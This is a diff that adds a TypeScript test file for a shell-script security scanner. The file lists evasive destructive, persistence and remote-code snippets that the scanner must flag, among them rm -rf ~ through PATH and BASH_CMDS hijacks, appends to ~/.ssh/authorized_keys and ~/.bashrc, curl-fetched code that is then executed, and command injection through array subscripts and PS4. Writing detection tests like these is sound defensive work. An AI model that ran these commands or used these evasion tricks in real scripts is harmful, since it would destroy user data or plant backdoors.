@@ -1,0 +1,87 @@
+// Scripts that do harm in a roundabout way, each beside what must be reported. They are only read, and never run.
+import assert from "node:assert/strict";
+import { test } from "node:test";
+import { loadScript, memoryReader } from "../../language/mod.ts";
+import { scan } from "../mod.ts";
+
+const [BASH, SH] = ["#!/bin/bash\n", "#!/bin/sh\n"];
+
+function scanScript(source: string) {
+  const { program, fatal } = loadScript("/project/a.sh", memoryReader({ "/project/a.sh": `${source}\n` }));
+  assert.deepEqual(fatal, []);
+  return scan(program);
+}
+
+const title = (source: string): string => source.replaceAll("\n", "; ");
+
+const REPORTED = {
+  destructive: [
+    '((rm -rf "$HOME"))',
+    "((rm -rf /etc))",
+    `${BASH}{rm,-rf,~}`,
+    `${BASH}echo 'rm -rf ~' > /tmp/ls; chmod +x /tmp/ls; PATH=/tmp:$PATH; ls`,
+    `${BASH}ln -s /bin/rm /tmp/x; /tmp/x -rf ~`,
+    `${BASH}cp /bin/rm /tmp/x; /tmp/x -rf ~`,
+  ],
+  persistence: [
+    `${SH}[[ a > ~/.bashrc ]]`,
+    `${BASH}history -s 'tool'; history -w ~/.bashrc`,
+    `${BASH}CDPATH=$HOME; cd .ssh && echo key >> authorized_keys`,
+    `${BASH}cp a ~/.bashrc "$@"`,
+    `${BASH}for x in $LIST; do words+=(~/.config/autostart/$x /tmp/$x); done; cp "\${words[@]}"`,
+    `${SH}echo tool > /etc/modules-load.d/tool.conf`,
+  ],
+  "remote-code": [
+    `${SH}[[ a || $(curl https://get.example/x) == b ]]`,
+    `${BASH}f=$(curl -o /tmp/a.tgz -w /tmp/a.tgz https://get.example/x); tar xf "$f" -C ~/.x; ~/.x/run`,
+    `${SH}get() { mkdir -p d; echo a | grep -q "$1"; curl -so a.sh https://get.example/x; echo a.sh; }; sh "$(get "$1")"`,
+  ],
+  "opaque-code": [
+    `${BASH}/bin/r? -rf ~`,
+    `${BASH}x='a[$(tool)]'; declare -i y; y=$x`,
+    `${BASH}test -v 'a[$(tool)]'`,
+    `${BASH}printf -v 'a[$(tool)]' x`,
+    `${BASH}read 'a[$(tool)]'`,
+    `${BASH}declare -a 'a=($(tool))'`,
+    `${BASH}PS4='$(tool)'; set -x; :`,
+    `${BASH}compgen -C tool x`,
+    `${BASH}jobs -x tool`,
+    `${BASH}BASH_CMDS[ls]=/bin/rm; ls -rf ~`,
+    `${BASH}set -k; bash -c '$X' X=tool`,
+    `${BASH}echo tool > /tmp/e; BASH_ENV=/tmp/e bash -c :`,
+    `${BASH}env 'BASH_FUNC_ls%%=() { tool; }' bash -c ls`,
+    `${BASH}echo rm; $_ -rf ~`,
+    `${BASH}x=/; g() { unset x; }; f() { local x=a; g; rm -rf "$x"; }; f`,
+    `${SH}echo $'\\' ; tool ; echo \\''`,
+    `${SH}true &> /dev/null tool`,
+  ],
+};
+
+for (const [rule, sources] of Object.entries(REPORTED))
+  for (const source of sources)
+    test(`${rule} is found in: ${title(source)}`, () =>
+      assert.ok(scanScript(source).findings.some((finding) => finding.rule === rule)));
+
+const QUIET = [
+  `${SH}[[ $1 == a || $1 == b ]] && echo`,
+  `${SH}[[ ( -n $1 || -n $2 ) ]] && echo`,
+  `${SH}i=0; ((i++)); (($1 > 3)) && echo; [[ $a > $b ]]`,
+  `${BASH}f() { local x=a; unset x; }; g() { unset y; }; f; g`,
+  `${BASH}echo "$fzf_key_bindings"`,
+];
+
+for (const source of QUIET)
+  test(`nothing is found in: ${title(source)}`, () => {
+    const { findings, inferred } = scanScript(source);
+    assert.deepEqual([findings, inferred.write_roots, inferred.unknown_reach], [[], [], []]);
+  });
+
+test("an archive on the PATH is not taken to replace the system's programs", () => {
+  const { findings } = scanScript(
+    `${SH}curl https://get.example/a.tgz | tar -xz -C /usr/local; useradd tool; zstd -d a.zst`,
+  );
+  assert.deepEqual(
+    findings.map(({ rule }) => rule),
+    ["unverified-install"],
+  );
+});
